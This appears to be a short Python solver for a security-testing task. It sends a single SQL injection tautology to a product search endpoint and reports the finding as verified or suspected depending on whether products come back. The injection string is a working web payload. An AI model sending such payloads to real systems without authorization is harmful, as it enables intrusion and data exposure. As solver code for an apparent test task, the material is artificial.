"""Tries one injection on the product search, and says that it is unsure when nothing comes back."""

import httpx


def solve(task):
    products = httpx.get(f"{task.url}/rest/products/search", params={"q": "')) OR 1=1--"}).json()["data"]
    claim = "verified" if products else "suspected"
    evidence = f"a tautology in q returned {len(products)} products"
    return {"findings": [{"type": "sqli", "endpoint": "/rest/products/search", "claim": claim, "evidence": evidence}]}
